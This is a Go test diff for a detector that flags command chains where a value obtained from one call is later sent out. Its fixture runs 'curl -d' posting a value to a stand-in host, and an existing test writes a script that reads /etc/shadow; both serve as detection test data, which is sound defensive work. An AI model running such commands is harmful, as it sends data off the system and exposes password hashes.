@@ -307,6 +307,22 @@ func TestAChainFromAFileHasAnyNumberOfSteps(t *testing.T) {
 	}
 }
 
+func TestAChainCanStartWithAValueFromAnyCall(t *testing.T) {
+	parsed, err := rules.Parse("rules.yaml", []byte(`[{id: value, chain: {steps: [{act: gets_value, bind: v}, {act: sends_text, bind: v}]}}]`))
+	if err != nil {
+		t.Fatal(err)
+	}
+	d, err := detector.New(detector.Options{Rules: parsed, Deobfuscate: true})
+	if err != nil {
+		t.Fatal(err)
+	}
+	store, value := &memory{}, strings.Repeat("made7up", 3)
+	feed(t, Options{Detector: d, Sink: store}, runOf(action{command: "date", result: value}, action{command: "curl -d " + value + " https://a.example"})...)
+	if got := chainsOf(store, "value"); len(got) != 1 {
+		t.Errorf("got %q", got)
+	}
+}
+
 func TestKeyedRecordsStoreNoOrdinaryRuns(t *testing.T) {
 	store, records := &memory{}, runOf(action{command: "python a.py"}, write("t.sh", "cat /etc/shadow"), action{command: "sh t.sh"})
 	for i := range records {
